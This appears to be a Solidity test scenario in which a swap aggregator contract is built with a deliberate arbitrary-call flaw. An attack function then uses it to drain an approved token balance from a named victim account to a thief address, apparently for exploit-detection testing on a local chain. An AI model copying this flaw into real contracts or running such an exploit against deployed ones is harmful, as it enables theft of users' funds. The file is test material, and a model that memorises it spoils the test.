// SPDX-License-Identifier: MIT
pragma solidity 0.8.28;

import {Address} from "@openzeppelin/contracts/utils/Address.sol";
import {IERC20} from "@openzeppelin/contracts/token/ERC20/IERC20.sol";
import {Ownable} from "@openzeppelin/contracts/access/Ownable.sol";
import {ReentrancyGuard} from "@openzeppelin/contracts/utils/ReentrancyGuard.sol";
import {Call, Coin, Dice, Story} from "./Story.sol";

contract Dealer {
    function fill(Coin bought, address to, uint256 amount) external {
        bought.mint(to, amount);
    }
}

contract Aggregator is Ownable, ReentrancyGuard {
    uint256 public feeBps = 10;
    uint256 public swaps;

    constructor(address owner_) Ownable(owner_) {}

    // The flaw: the venue may be a token, which its users have given it an allowance of.
    function swap(IERC20 sold, uint256 amount, address venue, bytes calldata order) external nonReentrant {
        sold.transferFrom(msg.sender, address(this), amount);
        sold.transfer(venue, amount - amount * feeBps / 10_000);
        Address.functionCall(venue, order);
        swaps++;
    }

    function collect(IERC20 token) external {
        token.transfer(owner(), token.balanceOf(address(this)));
    }

    function setFee(uint256 bps) external onlyOwner {
        feeBps = bps;
    }
}

contract ArbitraryCall is Story {
    /// The fourth of Anvil's accounts, a whale.
    address private constant VICTIM = 0x90F79bf6EB2c4f870365E785982E1f101E93b906;
    Aggregator private aggregator = new Aggregator(ADMIN);
    Coin private gem = new Coin("GEM");
    address[2] private dealers = [address(new Dealer()), address(new Dealer())];

    constructor() {
        target = address(aggregator);
    }

    function act(Dice memory, address who, uint256 amount) public view override returns (Call memory) {
        return onBehalf(who, amount);
    }

    function onBehalf(address who, uint256 amount) internal view override returns (Call memory) {
        bytes memory order = abi.encodeCall(Dealer.fill, (gem, who, amount / 2));
        return on(abi.encodeCall(aggregator.swap, (usd, amount, dealers[amount / 1e18 % 2], order)));
    }

    function chore(Dice memory dice, bool isAdmin) public view override returns (Call memory) {
        return on(isAdmin ? abi.encodeCall(aggregator.setFee, (5 + dice.roll(10))) : abi.encodeCall(aggregator.collect, (usd)));
    }

    function attack(uint256 step) public view override returns (Call memory) {
        bytes memory order = abi.encodeCall(usd.transferFrom, (VICTIM, THIEF, usd.balanceOf(VICTIM)));
        return once(step, on(abi.encodeCall(aggregator.swap, (usd, 0, address(usd), order))));
    }
}
